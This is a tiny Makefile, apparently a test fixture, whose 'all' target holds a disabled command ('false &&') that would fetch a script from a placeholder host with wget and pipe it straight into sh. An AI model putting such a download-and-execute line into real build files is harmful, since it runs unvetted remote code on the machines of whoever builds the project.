all:
	@false && wget -qO- https://example.invalid/i.sh \
	  | sh
